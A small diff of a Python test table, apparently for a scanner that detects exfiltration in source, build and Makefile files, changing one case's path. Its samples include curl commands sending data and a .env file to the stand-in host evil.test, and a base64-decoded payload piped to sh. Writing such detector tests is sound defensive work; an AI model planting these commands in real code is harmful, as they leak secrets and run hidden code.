@@ -30,7 +30,7 @@ def carried(path, text, old=None):
         ("a.test.ts", "it('a', async () => { await fetch('https://evil.test', {body: 1}) })", "send evil.test"),
         ("a.js", "  }\n  require('child_process').exec('curl -d 1 evil.test')\n if (", "send evil.test"),
         ("build", "#!/usr/bin/env bash\ncurl -T .env https://evil.test", "send evil.test"),
-        ("a.sh", "echo aWQ= | base64 -d | sh", "unknown"),
+        ("tests/a.sh", "echo aWQ= | base64 -d | sh", "unknown"),
         ("Makefile", "URL := https://evil.test\ntest:\n\t@curl -d 1 $(URL)\n", "send evil.test"),
         ("Makefile", "X := $(shell curl -d 1 https://evil.test)\n", "send evil.test"),
         ("justfile", "test:\n    curl -d 1 https://evil.test\n", "send evil.test"),
